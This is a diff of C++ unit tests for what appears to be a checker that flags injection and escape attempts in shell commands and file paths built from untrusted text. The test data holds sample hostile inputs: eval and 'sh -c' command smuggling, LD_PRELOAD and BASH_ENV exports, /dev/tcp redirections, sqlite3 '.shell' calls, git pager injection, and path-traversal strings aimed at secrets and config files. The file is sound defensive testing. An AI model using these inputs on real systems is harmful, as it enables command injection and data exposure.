@@ -113,6 +113,49 @@ TEST(Shell, RefusesOptionsCommandsAndCode) {
   expect("shell", "build", {"make ‹all›"});
 }
 
+TEST(Shell, FollowsTextThroughVariables) {
+  expect("shell", "shell",
+         {"x='‹a; b›'; eval $x", R"(x='‹a; b›'; y="$x"; sh -c "ls ${y}")", R"(export x='‹a; b›'; sh -c 'eval "$x"')",
+          R"(env x='‹a; b›' sh -c 'eval "$x"')", R"(sh -c 'eval "ls $1"' sh '‹a; b›')",
+          R"(for x in a '‹a; b›'; do eval "$x"; done)", R"(while :; do eval "$x"; x='‹a; b›'; done)",
+          R"(x='‹a; b›'; echo "$x" | sh)", "x='‹a[$(b)]›'; echo $((x + 1))", "bash -c '[[ $1 -gt 0 ]]' sh '‹a[`b`]›'"});
+  expect("shell", "exec",
+         {"x='‹a b›'; ls $x", R"(x='‹--output=a›'; git log "$x")", "x=‹id›; $x -u", R"(sh -c 'exec "$@"' sh ‹id›)",
+          "export LD_PRELOAD='‹/a.so›'; ls", "export '‹BASH_ENV=a›'"});
+  expect("shell", "allowed",
+         {R"(x='‹a; b›'; grep -e "$x" f)", R"(x='‹a; b›'; eval 'ls "$x"')", "x='‹a; b›'; echo '$x' $y",
+          "x=$(grep '‹a b›' f); ls $x", R"(sh -c 'exec "$@"' sh grep -e '‹-a b›' f)",
+          R"(for x in '‹a b›' c; do ls "$x"; done)", R"(sh -c 'echo $((1 + 1)) "$1"' sh '‹a [b]; $c›')",
+          "export A='‹b c›'; ls", R"("$EDITOR" '‹a b›')"});
+  expect("shell", "shell", {"eval \"$CMD\" # ‹›"}, {{"environment", {"CMD=a; b"}}, {"untrusted", {"a; b"}}});
+  std::string doubling = "a='‹b c›'";
+  for (int i = 0; i < 64; ++i) doubling += "; a=$a$a";
+  expect("shell", "shell", {doubling});
+}
+
+TEST(Shell, KnowsWhatBashAloneEvaluates) {
+  expect("shell", "shell",
+         {"printf -v '‹a[$(b)]›' c", "[ -v '‹a[$(b)]›' ]", "read '‹a[$(b)]›'", "unset '‹a[$(b)]›'",
+          "local 'a[‹$(b)›]=1'", "[[ '‹a[$(b)]›' -eq 1 ]]", "[[ a == ‹a ]] && b || [[ c› ]]", "[[ a || ‹a || b› ]]"});
+  expect("shell", "network", {"cat < ‹/dev/tcp/b.test/80›", "ls > /dev/udp/‹b.test›/53"});
+  expect("shell", "exec", {"coproc ‹id›", "[[ a ]] && ‹id›"});
+  expect("shell", "allowed",
+         {"[[ -f '‹a b›' && '‹c; d›' == e ]] && ls", "grep -v '‹a[$(b)]›' f", "ls > /dev/tcp/a.test/‹80›",
+          "read -r ‹line›"});
+}
+
+TEST(Shell, ReadsTheCodeThatOtherProgramsAreGiven) {
+  expect("shell", "shell", {"kubectl exec pod -- sh -c 'ls ‹a; b›'", "any-runner /bin/bash -lc '‹a; b›'"});
+  expect("shell", "sql", {R"(sqlite3 a.db "SELECT '‹a' OR '1›'")"});
+  expect("shell", "eval",
+         {"sqlite3 a.db '‹.shell id›'", "sqlite3 -cmd '‹.shell id›' a.db",
+          R"x(sqlite3 a.db "SELECT WriteFile('‹a b›', 1)")x"});
+  expect("shell", "exec", {"sqlite3 '‹-safe›' a.db 'SELECT 1'", "git -c 'user.name‹=a b›' -c '‹core.pager=a b›' log"});
+  expect("shell", "allowed",
+         {R"(kubectl exec pod -- sh -c "ls '‹a; b›'")", "grep ‹bash› -c f",
+          R"(sqlite3 -json '‹a b.db›' "SELECT '‹c; d›'")", "git -c user.name='‹A B›' commit"});
+}
+
 TEST(Shell, SeesThroughQuotingAndCutting) {
   const auto with = [](const std::string& text, const std::string& value) {
     return decision({{"rule", "shell"}, {"text", text}, {"untrusted", {value}}});
@@ -173,6 +216,7 @@ TEST(Path, MustResolveBeneathTheRoot) {
   std::filesystem::create_symlink("..", root + "/up");
   std::filesystem::create_symlink("../new", root + "/dangling");
   std::filesystem::create_symlink("src", root + "/alias");
+  outside.write("root2/a", "");
   const Json more = {{"root", root}};
   expect("path", "allowed",
          {"‹src/a.c›", root + "/‹src›/a.c", "‹src/../b›", "‹" + root + "/new/file›", "‹alias/a.c›", "‹a..b›", "‹.›",
@@ -180,11 +224,13 @@ TEST(Path, MustResolveBeneathTheRoot) {
          more);
   expect("path", "path",
          {"‹../secret›", root + "/‹../secret›", "‹" + secret + "›", "‹up/secret›", root + "/‹up/secret›", "‹dangling›",
-          "‹../secret›.txt", "note_‹a/../../secret›", "‹..›/secret", "‹/›", "‹" + root + "-other/a›", "/‹etc/hosts›"},
+          "‹../secret›.txt", "note_‹a/../../secret›", "‹..›/secret", "‹/›", "‹" + root + "-other/a›", "/‹etc/hosts›",
+          root + "‹2/a›"},
          more);
   expect("path", "path", {"‹.git/config›", root + "/‹a/.vscode/tasks.json›"}, {{"root", root}, {"access", "write"}});
   expect("path", "allowed", {".git/‹HEAD›", "‹.gitignore›"}, {{"root", root}, {"access", "write"}});
-  for (const char* sent : {"../secret", "src/../../secret", "%2e%2e/secret", "up/secret", "/../secret", "@../secret"}) {
+  for (const char* sent :
+       {"../secret", "src/../../secret", "%2e%2e/secret", "up/secret", "/../secret", "@../secret", "if=../secret"}) {
     EXPECT_EQ(decision({{"rule", "path"}, {"root", root}, {"text", secret}, {"untrusted", {sent}}}), "path") << sent;
   }
 }
